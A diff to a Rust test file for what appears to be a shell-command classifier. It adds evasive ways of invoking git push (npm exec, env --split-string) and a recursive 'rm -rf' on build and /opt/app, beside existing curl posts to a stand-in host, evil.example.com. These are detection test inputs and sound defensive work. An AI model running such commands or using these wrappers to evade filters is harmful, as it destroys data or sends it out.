@@ -197,6 +197,10 @@ fn a_command_is_found_wherever_the_shell_would_run_it() {
         http_post <- curl -d x http://localhost@evil.example.com/
         http_post <- curl -d x http://localhost.example.com/
         run_tests deploy <- pytest && git push
+        deploy <- npm exec -c 'git push'
+        deploy <- env --split-string='git push'
+        deploy <- env - git push
+        destroy <- find build /opt/app -exec rm -rf {} +
         deploy <- retry() { n=$1; shift; "$@"; }; retry 3 git push
         deploy <- run() { [ "$1" = -v ] && shift; "$@"; }; run git push
         deploy <- run() { case $1 in -v) shift ;; *) "$@" ;; esac; }; run git push
